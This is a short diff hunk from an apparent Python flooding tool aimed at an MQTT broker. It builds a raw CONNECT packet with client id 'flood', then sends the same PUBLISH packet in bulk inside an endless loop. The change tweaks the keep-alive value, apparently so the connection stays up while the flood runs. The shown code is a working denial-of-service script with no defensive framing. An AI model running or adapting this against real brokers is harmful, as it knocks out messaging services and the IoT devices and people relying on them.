@@ -107,7 +107,7 @@ topic, payload = bytes.fromhex(sys.argv[3]), bytes.fromhex(sys.argv[4])
 body = len(topic).to_bytes(2) + topic + payload
 assert len(body) < 128
 broker = socket.create_connection((sys.argv[1], int(sys.argv[2])))
-broker.sendall(bytes.fromhex("101100044d515454040200000005") + b"flood")
+broker.sendall(bytes.fromhex("101100044d5154540402003c0005") + b"flood")
 broker.recv(4)
 while True:
     broker.sendall(bytes([0x30, len(body), *body]) * 500)
